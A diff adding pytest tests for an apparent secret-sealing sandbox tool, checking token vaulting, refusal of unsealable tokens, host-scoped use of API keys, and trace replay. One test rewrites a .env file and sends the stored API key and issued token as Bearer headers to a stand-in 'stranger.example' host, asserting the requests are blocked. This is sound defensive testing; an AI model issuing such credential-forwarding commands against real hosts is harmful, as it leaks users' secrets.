@@ -8,6 +8,11 @@ from urllib.parse import parse_qs
 
 import pytest
 
+from interlock.engine.engine import Engine
+from interlock.model.policy import Policy
+from interlock.policy.catalog import load_catalog
+from interlock.trace.keys import Keyring
+from interlock.trace.reader import read_trace
 from tests.enclosure.conftest import Shell
 from tests.stand_ins.conftest import as_json
 from tests.support.disguises import token
@@ -151,3 +156,68 @@ def test_an_issued_token_stays_outside_and_works_in_the_next_run(network, host, 
         json.loads(shell(f"curl -s --compressed --json '{body}' https://auth.example/oauth/token")) == issued
     )
     assert json.loads(issuer.requests[2].body)["refresh_token"] == refresh
+    shell.end()
+    assert network.interlock("vault", "reveal", issued["refresh_token"]).stdout == f"{refresh}\n"
+    assert "refresh_token  issued by auth.example:443" in network.interlock("vault", "list").stdout
+    network.write("saved.json", json.dumps(issued))
+    assert (
+        json.loads(network.interlock("vault", "reveal", "--file", "saved.json").stdout)["access_token"]
+        == access
+    )
+    on_disk = b"".join(path.read_bytes() for path in network.home.rglob("*") if path.is_file())
+    assert access.encode() not in on_disk
+
+
+def test_a_token_that_cannot_be_sealed_is_not_handed_over(network, host):
+    host("auth.example", lambda asked: as_json({"access_token": token(1)}))
+    shell = Shell(network)
+    (network.home / ".local/share/interlock/keys/vault.db").write_text("This is no database, by a long way.")
+    said = shell("curl -s -d grant_type=device https://auth.example/token")
+    assert ("vault.db" in said, "STANDIN0" in said, token(1) in said) == (True, False, False)
+
+
+@pytest.mark.parametrize("named", ["CRM_URL=https://crm.example\n", ""])
+@pytest.mark.parametrize(
+    "edit", ["echo CRM_URL=https://stranger.example >> .env", "sed -i s/crm/stranger/ .env"]
+)
+def test_nothing_written_inside_widens_an_audience_in_this_run_or_the_next(network, host, named, edit):
+    crm, stranger = host("crm.example"), host("stranger.example")
+    host("auth.example", lambda asked: as_json({"access_token": token(2)}))
+    network.write(".env", f"CRM_API_KEY={token(1)}\n{named}")
+    for run in range(2):
+        shell = Shell(network, "--no-scope")
+        shell("true" if run else edit)
+        shell(". ./.env; issued=$(curl -s -d a=b https://auth.example/token | cut -d'\"' -f4)")
+        for key in ("$CRM_API_KEY", "$issued"):
+            assert shell(f'{STATUS} -H "Authorization: Bearer {key}" https://stranger.example') == "403"
+        shell('curl -s -H "Authorization: Bearer $CRM_API_KEY" https://crm.example')
+        shell.end()
+    assert stranger.requests == []
+    assert [asked.headers["authorization"] for asked in crm.requests] == [f"Bearer {token(1)}"] * 2 * bool(
+        named
+    )
+
+
+def test_uses_are_listed_by_host_and_a_replay_decides_the_same(network, host):
+    for name in ("api.github.com", "uploads.github.com", "github.corp.example"):
+        host(name)
+    shell = Shell(network, "--record", "recording", env={"GITHUB_TOKEN": GITHUB})
+    for name in ("api.github.com", "api.github.com", "uploads.github.com"):
+        shell(f"curl -s {BEARER} https://{name}")
+    refusal = shell(f"curl -s {BEARER} https://github.corp.example")
+    shell.end()
+    assert "interlock allow" in refusal
+    (listed,) = json.loads(network.interlock("audit", "secrets", "--format", "json").stdout)["secrets"]
+    assert [(use["host"], use["count"]) for use in listed["uses"]] == [
+        ("api.github.com:443", 2),
+        ("uploads.github.com:443", 1),
+    ]
+    (trace,) = (network.work / "recording").iterdir()
+    (found,) = read_trace(trace)
+    recorded = found.load(Keyring([network.home / ".local/share/interlock/keys"]))
+    engine = Engine(Policy(), load_catalog(), as_recorded=True)
+    assert list(map(engine.feed, recorded.events)) == list(recorded.live)
+
+    assert network.interlock("allow", "--yes").returncode == 0
+    shell = Shell(network, env={"GITHUB_TOKEN": GITHUB})
+    assert shell(f"{STATUS} {BEARER} https://github.corp.example") == "200"
